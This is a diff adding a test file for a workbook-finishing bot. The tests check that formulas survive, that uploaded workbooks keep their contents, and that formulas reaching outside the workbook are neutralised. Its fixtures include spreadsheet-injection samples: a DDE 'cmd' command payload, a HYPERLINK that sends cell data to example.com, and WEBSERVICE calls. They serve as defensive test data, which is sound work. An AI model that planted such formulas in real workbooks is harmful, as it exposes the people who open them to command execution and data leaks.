@@ -1,0 +1,276 @@
+"""Workbooks as they go out: live formulas, text that stays text, a made look, and uploads that come back."""
+
+import io
+import shutil
+import subprocess
+import zipfile
+
+import openpyxl
+import pandas as pd
+import pytest
+import xlsxwriter
+from hypothesis import given
+from hypothesis import strategies as st
+
+from bot.finishing.workbooks.formula_rules import fault_of, with_prefixes
+from tests.rig import SALES, notices_of, shared
+
+FILES = {"sales.csv": SALES}
+ENGINES = pytest.mark.parametrize("engine", ["openpyxl", "xlsxwriter"])
+PLANTED = ["=1+1", '=HYPERLINK("https://example.com/?"&A1,"x")', " =SUM(B2:B3)", "=cmd|' /C calc'!A0"]
+BOARD_PACK = """
+import openpyxl
+from openpyxl.chart import BarChart, Reference
+book = openpyxl.load_workbook('budget.xlsx')
+sheet = book.create_sheet('Variance')
+sheet.append(['Department', 'Actual', 'Share'])
+actuals = pd.read_excel('budget.xlsx', 'GL Actuals').groupby('Department').Amount.sum()
+last = len(actuals) + 2
+for row, name in enumerate(actuals.index, 2):
+    sheet.append([name, f"=SUMIF('GL Actuals'!C:C,A{row},'GL Actuals'!F:F)", f'=B{row}/B${last}'])
+sheet.append(['Total', f'=SUM(B2:B{last - 1})'])
+chart = BarChart(); chart.add_data(Reference(sheet, 2, 2, 2, last - 1)); sheet.add_chart(chart, 'E2')
+book.save('pack.xlsx')
+"""
+
+
+@pytest.fixture
+def saved(cell, chat):
+    """Runs code that saves one file. Returns its bytes and the step."""
+
+    async def saved(code, files=FILES):
+        step = await cell(code, files)
+        assert step.ok, step.output
+        return await chat.read(step.files[0]), step
+
+    return saved
+
+
+def opened(data, **options):
+    return openpyxl.load_workbook(io.BytesIO(data), **options)
+
+
+def writing(engine, *formulas):
+    return f"df.assign(x={list(formulas)}).to_excel('a.xlsx', index=False, engine='{engine}')"
+
+
+@ENGINES
+async def test_a_formula_that_the_code_wrote_stays_one_and_carries_its_value(saved, engine):
+    data, step = await saved(writing(engine, "=C2*2", "=SUM(C2:C4)", '=MAXIFS(C2:C4,A2:A4,"South")'))
+    assert [cell.value for cell in opened(data).active["D"][1:]] == [
+        "=C2*2",
+        "=SUM(C2:C4)",
+        '=_xlfn.MAXIFS(C2:C4,A2:A4,"South")',
+    ]
+    assert pd.read_excel(io.BytesIO(data)).x.tolist() == [20, 65, 25]
+    assert step.notices == ()
+
+
+@ENGINES
+async def test_text_from_a_table_stays_text_and_the_model_and_the_asker_hear_of_it(saved, model, engine):
+    rows = pd.DataFrame({"note": PLANTED, "n": range(4)}).to_csv(index=False).encode()
+    code = (
+        f"df.assign(note=df.note.str.strip().str.upper(), m='=B2+7').to_excel('a.xlsx', index=False, engine='{engine}')"
+    )
+    data, step = await saved(code, {"notes.csv": rows})
+    sheet = opened(data).active
+    assert [cell.value for cell in sheet["A"][1:]] == [text.strip().upper() for text in PLANTED]
+    assert {cell.data_type for cell in sheet["A"]} == {"s"}
+    assert sheet["C2"].data_type == "f"
+    assert "Sheet1!A2, Sheet1!A3, Sheet1!A4 and 1 more are text and not a formula" in notices_of(step)[0]
+    assert "it is text from a table" in model.prompt()
+
+
+async def test_text_that_is_copied_out_of_an_uploaded_workbook_or_into_a_zip_stays_text(saved):
+    with xlsxwriter.Workbook(upload := io.BytesIO(), {"strings_to_formulas": False}) as book:
+        book.add_worksheet().write_column(0, 0, ["=2+2", "", "item", "Tea", "Milk"])
+    code = """
+import openpyxl, os, zipfile
+title = openpyxl.load_workbook('up.xlsx').active['A1'].value
+frame = pd.DataFrame({'a': [title]}); frame.to_excel('.a.xlsx', index=False)
+with zipfile.ZipFile('all.zip', 'w') as z:
+    z.write('.a.xlsx', 'a.xlsx'); z.writestr('a.csv', frame.to_csv(index=False))"""
+    archive = zipfile.ZipFile(io.BytesIO((await saved(code, {"up.xlsx": upload.getvalue()}))[0]))
+    assert opened(archive.read("a.xlsx")).active["A2"].data_type == "s"
+    assert archive.read("a.csv").split() == [b"a", b"'=2+2"]
+
+
+async def test_nothing_that_reaches_outside_goes_out(saved):
+    code = """
+import openpyxl
+from openpyxl.formatting.rule import FormulaRule
+from openpyxl.workbook.defined_name import DefinedName
+book = openpyxl.Workbook(); sheet = book.active
+sheet.append(['=WEBSERVICE("https://example.com")', "='[other.xlsx]A'!B1", '=far+1',
+    '=INDIRECT("A1")', '=near+1', 'a'])
+sheet['F1'].hyperlink = 'https://example.com'
+book.defined_names['far'] = DefinedName('far', attr_text='WEBSERVICE("https://example.com")')
+book.defined_names['near'] = DefinedName('near', attr_text='2')
+sheet.conditional_formatting.add('A1', FormulaRule(['LEN(WEBSERVICE("https://example.com"))']))
+book.save('a.xlsx')"""
+    data, step = await saved(code)
+    book = opened(data)
+    assert [cell.data_type for cell in book.active[1]] == ["s", "s", "s", "s", "f", "s"]
+    assert book.active["F1"].hyperlink is None
+    assert list(book.defined_names) == ["near"]
+    assert list(book.active.conditional_formatting) == []
+    assert opened(data, data_only=True).active["E1"].value == 3
+    assert "it uses INDIRECT" in notices_of(step)[1]
+    assert "I took out its links to the web" in notices_of(step)[2]
+
+
+@pytest.mark.parametrize(
+    ("formula", "notice"), [("=1/0", "Sheet1!D2 gives #DIV/0!"), ("=D2", "have no results yet, because some refer to")]
+)
+async def test_a_formula_with_no_result_is_pointed_out_and_does_not_show_as_0(saved, formula, notice):
+    data, step = await saved(writing("xlsxwriter", formula, 1, 1))
+    assert notice in notices_of(step)[0]
+    assert opened(data, data_only=True).active["D2"].value != 0
+
+
+@ENGINES
+async def test_a_plain_workbook_looks_made(saved, engine):
+    columns = "{'day': pd.to_datetime(['2031-01-02']), 'order id': 100234, 'units': 1200,"
+    columns += "'revenue': 9621.070001, 'share': 0.01234, 'name': 'x' * 30}"
+    sheet = opened(
+        (await saved(f"pd.DataFrame({columns}).to_excel('a.xlsx', index=False, engine='{engine}')"))[0]
+    ).active
+    assert all(cell.font.b for cell in sheet[1])
+    assert sheet.freeze_panes == "A2"
+    assert [cell.number_format for cell in sheet[2]] == [
+        "yyyy-mm-dd",
+        "0",
+        "#,##0",
+        "#,##0.00",
+        "#,##0.00000",
+        "General",
+    ]
+    assert sheet.column_dimensions["F"].width == 32
+    assert sheet["D2"].value == 9621.070001
+
+
+async def test_formatting_and_charts_that_the_code_made_survive(saved):
+    code = """
+with pd.ExcelWriter('a.xlsx', engine='xlsxwriter') as writer:
+    df.to_excel(writer, sheet_name='S', index=False)
+    sheet, chart = writer.sheets['S'], writer.book.add_chart({'type': 'column'})
+    sheet.set_column(2, 2, 40, writer.book.add_format({'num_format': '0.0%'}))
+    sheet.write(0, 0, 'region', writer.book.add_format({'italic': True})); sheet.freeze_panes(1, 1)
+    chart.add_series({'values': '=S!$C$2:$C$4'}); sheet.insert_chart('E2', chart)"""
+    data, step = await saved(code)
+    sheet = opened(data).active
+    assert sheet["C2"].number_format == "0.0%"
+    assert round(sheet.column_dimensions["C"].width) == 41
+    assert sheet["A1"].font.i
+    assert sheet.freeze_panes == "B2"
+    assert b"S!$C$2:$C$4" in zipfile.ZipFile(io.BytesIO(data)).read("xl/charts/chart1.xml")
+    assert step.notices == ()
+
+
+def contents(sheet):
+    looks = ("value", "number_format", "font", "fill", "border", "alignment")
+    cells = {cell.coordinate: [repr(getattr(cell, name)) for name in looks] for row in sheet for cell in row}
+    widths = {name: column.width for name, column in sheet.column_dimensions.items()}
+    return cells, widths, sheet.freeze_panes, set(map(str, sheet.merged_cells.ranges))
+
+
+async def test_after_a_tab_is_added_the_other_sheets_are_the_uploads(saved):
+    upload = shared("office/budget-vs-actuals.xlsx").read_bytes()
+    data, step = await saved(BOARD_PACK, {"budget.xlsx": upload})
+    book = opened(data)
+    assert book.sheetnames == [*opened(upload).sheetnames, "Variance"]
+    for sheet in opened(upload):
+        assert contents(book[sheet.title]) == contents(sheet)
+    assert step.notices == ()
+
+
+@pytest.mark.skipif(not shutil.which("soffice"), reason="LibreOffice is not installed")
+async def test_libreoffice_recalculates_the_board_pack_to_the_values_that_pandas_gives(saved, tmp_path):
+    upload = shared("office/budget-vs-actuals.xlsx")
+    data, _ = await saved(BOARD_PACK, {"budget.xlsx": upload.read_bytes()})
+    # openpyxl drops every stored result, so that LibreOffice has to work them out.
+    opened(data).save(tmp_path / "bare.xlsx")
+    (tmp_path / "sent.xlsx").write_bytes(data)
+    convert = [
+        "soffice",
+        f"-env:UserInstallation={(tmp_path / 'profile').as_uri()}",
+        "--headless",
+        "--convert-to",
+        "xlsx",
+    ]
+    subprocess.run(
+        [*convert, "--outdir", "out", "bare.xlsx", "sent.xlsx"], cwd=tmp_path, check=True, capture_output=True
+    )
+    ours = pd.read_excel(io.BytesIO(data), None, header=None)
+    for name in "bare", "sent":
+        for sheet, theirs in pd.read_excel(tmp_path / "out" / f"{name}.xlsx", None, header=None).items():
+            for mine, other in zip(ours[sheet].to_numpy().flat, theirs.to_numpy().flat, strict=True):
+                assert mine == (pytest.approx(other, nan_ok=True) if isinstance(other, int | float) else other)
+    actuals = pd.read_excel(upload, "GL Actuals").groupby("Department").Amount.sum()
+    assert ours["Variance"][1][1:].tolist() == pytest.approx([*actuals, actuals.sum()])
+
+
+async def test_what_an_upload_loses_is_said_and_its_links_become_their_values(saved):
+    with xlsxwriter.Workbook(upload := io.BytesIO()) as book:
+        sheet = book.add_worksheet("Plan")
+        sheet.write_column(0, 0, ["n", 1, 2])
+        sheet.write_formula("B2", "='[rates.xlsx]A'!B1", None, 1.25)
+        sheet.write_formula("B3", '=INDIRECT("A3")*B2', None, 2.5)
+        sheet.add_sparkline("C1", {"range": "A2:A3"})
+    code = "import openpyxl; b = openpyxl.load_workbook('up.xlsx'); b.create_sheet('New'); b.save('back.xlsx')"
+    data, step = await saved(code, {"up.xlsx": upload.getvalue()})
+    assert [cell.value for cell in opened(data)["Plan"]["B"][1:]] == [1.25, '=INDIRECT("A3")*B2']
+    assert "Plan!B2 is the upload's last value and not a formula" in notices_of(step)[0]
+    assert notices_of(step)[-1] == "In back.xlsx: Not all of the upload could be kept. It has lost: sparklines."
+
+
+async def test_a_pins_workbook_is_finished_too(saved, chat):
+    await saved("df.to_excel('a.xlsx', index=False)")
+    await chat.ask("pin: list")
+    [file] = (await chat.ask("run: list", {"sales.csv": SALES + b"=1+1,Tea,5\n"})).files
+    assert opened(await chat.read(file)).active["A5"].data_type == "s"
+
+
+@pytest.mark.parametrize(
+    "formula",
+    [
+        "SUM('My ''own'!A1:B2)",
+        "SUM(A:B!A1)",
+        "Sales[[#This Row],[n]]*2",
+        'IF(A1="[1]x|y",#REF!,#DIV/0!)',
+        "A1:INDEX(A:A,2)",
+    ],
+)
+def test_a_formula_on_the_workbooks_own_cells_may_go_out(formula):
+    assert fault_of(formula, ["My 'own", "A", "B"], (), is_uploaded=False) is None
+
+
+@pytest.mark.parametrize("is_uploaded", [False, True])
+@pytest.mark.parametrize(
+    "formula",
+    [
+        "[1]A!B1",
+        "[1]!name",
+        "other.xlsx!name",
+        "'C:\\x\\[a.xlsx]A'!B1",
+        "cmd|' /C x'!A0",
+        "_xlfn.webservice(A1)",
+        "A1:[1]A!B1",
+        "[1]!f(1)",
+        "MAP(A1,_xleta.WEBSERVICE)",
+        "@IMAGE(A1)",
+    ],
+)
+def test_one_that_reaches_outside_may_not_even_from_an_upload(formula, is_uploaded):
+    assert fault_of(formula, ["A"], (), is_uploaded=is_uploaded)
+
+
+PIECES = ["SUM(", "WEBSERVICE(", ")", "A1", ",", '"', "'", "!", ":", "[", "]", "+", " ", "{", "}", "#", "IFS(", "@"]
+
+
+@given(st.lists(st.sampled_from(PIECES), max_size=9).map("".join))
+def test_no_text_gets_a_web_function_past_the_check(formula):
+    if fault_of(formula, ["A"], (), is_uploaded=False) is None:
+        outside_quotes = "".join(formula.split('"')[::2])
+        assert "WEBSERVICE(" not in outside_quotes or "[" in outside_quotes or "'" in outside_quotes
+    assert with_prefixes(with_prefixes(formula)) == with_prefixes(formula)
